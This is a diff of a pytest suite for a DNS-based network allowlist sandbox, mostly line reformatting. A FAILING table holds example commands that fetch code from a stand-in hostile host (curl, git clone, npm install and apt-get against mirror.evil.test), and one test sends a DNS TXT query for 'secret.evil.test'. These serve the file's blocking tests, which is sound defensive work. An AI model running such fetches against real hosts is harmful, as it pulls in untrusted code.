@@ -59,7 +59,11 @@ def test_an_address_opens_only_after_its_lookup_and_only_on_the_port(lab, site):
 def test_two_names_on_one_address_each_keep_their_port(lab):
     lab.dnsmasq(GOOD)
     web, db = lab.tcp("192.0.2.10"), lab.tcp("192.0.2.10")
-    script = f"reach {web.port} web.good.test; reach {db.port} db.good.test; dial tcp {web.host} {web.port}"
+    script = f"""
+        reach {web.port} web.good.test
+        reach {db.port} db.good.test
+        dial tcp {web.host} {web.port}
+    """
     policy = allow(f"web.good.test:{web.port}", f"db.good.test:{db.port}")
     assert lab.run(*shell(script), policy=policy).assert_survived().lines == ["ok"] * 3
 
@@ -97,14 +101,18 @@ def test_every_address_of_a_large_answer_opens(lab, site):
     hosts = [f"192.0.2.{i}" for i in range(100, 160)]
     lab.dnsmasq(*(f"--host-record=api.good.test,{host}" for host in hosts))
     dials = "".join(f"dial tcp {host} {site.port};" for host in hosts)
-    run = lab.run(*shell(f"reach {site.port} api.good.test; {dials}"), policy=allow("api.good.test"))
+    run = lab.run(
+        *shell(f"reach {site.port} api.good.test; {dials}"), policy=allow("api.good.test")
+    )
     assert run.assert_survived().lines == ["ok"] * 61
 
 
 def test_a_client_that_caches_past_the_ttl_has_some_grace(lab, site):
     lab.dnsmasq("--host-record=api.good.test,192.0.2.10,1")
     script = f"reach {site.port} api.good.test; sleep 3; dial tcp 192.0.2.10 {site.port}"
-    assert lab.run(*shell(script), policy=allow("api.good.test")).assert_survived().lines == ["ok"] * 2
+    assert (
+        lab.run(*shell(script), policy=allow("api.good.test")).assert_survived().lines == ["ok"] * 2
+    )
 
 
 @pytest.mark.parametrize("client", [pytest.param("reach", marks=pytest.mark.smoke), "reach-musl"])
@@ -153,7 +161,9 @@ def test_real_clients_reach_an_allowed_name(lab, client):
 )
 def test_the_server_never_hears_of_a_name_off_the_list(lab, site, client, env):
     server = lab.dnsmasq(GOOD, EVIL)
-    run = lab.run(client, site.port, *OFF_THE_LIST, "a.good.test", policy=allow("*.good.test"), env=env)
+    run = lab.run(
+        client, site.port, *OFF_THE_LIST, "a.good.test", policy=allow("*.good.test"), env=env
+    )
     assert run.assert_survived().lines == ["no-address"] * 3 + ["ok"]
     assert server.heard() == {"a.good.test"}
     assert denied_names(run) == set(OFF_THE_LIST)
@@ -164,7 +174,9 @@ def test_the_server_never_hears_of_a_name_off_the_list(lab, site, client, env):
 def test_a_denied_lookup_gets_nxdomain_over_udp_and_a_reset_over_tcp(lab, host):
     server = lab.dnsmasq(EVIL, host=host)
     query = dns.query("secret.evil.test", kind=dns.TXT)
-    script = f"exchange udp {host} 53 {query.hex()}; exchange tcp {host} 53 {dns.framed(query).hex()}"
+    script = (
+        f"exchange udp {host} 53 {query.hex()}; exchange tcp {host} 53 {dns.framed(query).hex()}"
+    )
     run = lab.run(*shell(script), policy=allow("*.good.test", resolvers=[host])).assert_survived()
     reply = bytes.fromhex(run.lines[0])
     assert reply[:2] == query[:2] and reply[2] & 0x80 and reply[3] & 0xF == dns.NXDOMAIN
@@ -203,19 +215,23 @@ def test_search_domains_work(lab, site, client):
 def test_a_resolver_behind_nat_works_as_dockers_does(lab, site):
     server = lab.dnsmasq(GOOD, EVIL, host="127.0.0.11", port=5300)
     lab.etc("resolv.conf", "nameserver 127.0.0.11\noptions ndots:0\n")
-    (lab.work / "rules").write_text("""
+    (lab.work / "rules").write_text(
+        """
         table ip embedded {
             chain out {
                 type nat hook output priority -100
                 ip daddr 127.0.0.11 meta l4proto { udp, tcp } th dport 53 dnat to 127.0.0.11:5300
             }
         }
-    """)
+    """
+    )
     if (nft := lab.execute("nft", "-f", "rules")).returncode:
         pytest.skip(f"this kernel has no NAT in nftables: {nft.err.splitlines()[0]}")
     lab.callback(lab.execute, "nft", "delete", "table", "ip", "embedded")
     for env in ({}, {"RES_OPTIONS": "use-vc"}):
-        run = lab.run("reach", site.port, "a.good.test", "a.evil.test", policy=allow("*.good.test"), env=env)
+        run = lab.run(
+            "reach", site.port, "a.good.test", "a.evil.test", policy=allow("*.good.test"), env=env
+        )
         assert run.assert_survived().lines == ["ok", "no-address"]
     assert server.heard() == {"a.good.test"}
 
@@ -260,7 +276,7 @@ def test_run_keeps_the_command_from_the_hosts_lookup_helpers(lab, path):
 FAILING = {
     "curl": "curl -sS http://mirror.evil.test/",
     "git": "git clone https://mirror.evil.test/repository",
-    "npm": "npm install --registry http://mirror.evil.test/ --fetch-retry-mintimeout 100 left right",
+    "npm": "npm install --registry http://mirror.evil.test/ --fetch-retry-mintimeout 99 left right",
     "apt-get": """
         mkdir -p lists/partial; echo deb http://mirror.evil.test/debian stable main >sources.list
         apt-get update --error-on=any -o Dir::Etc=$PWD -o Dir::State=$PWD -o Dir::Cache=$PWD \\
@@ -292,6 +308,8 @@ def test_a_loop_that_keeps_hammering_a_denied_name_dies(lab):
     assert "mirror.evil.test" in run.report["reason"] and server.heard() == set()
 
 
-@pytest.mark.parametrize("entry, warns", [("*.com", True), ("*.github.io", True), ("*.good.test", False)])
+@pytest.mark.parametrize(
+    "entry, warns", [("*.com", True), ("*.github.io", True), ("*.good.test", False)]
+)
 def test_a_wildcard_under_which_anyone_can_host_gets_a_warning(lab, entry, warns):
     assert (entry in lab.run("true", policy=allow(entry)).assert_survived().err) == warns
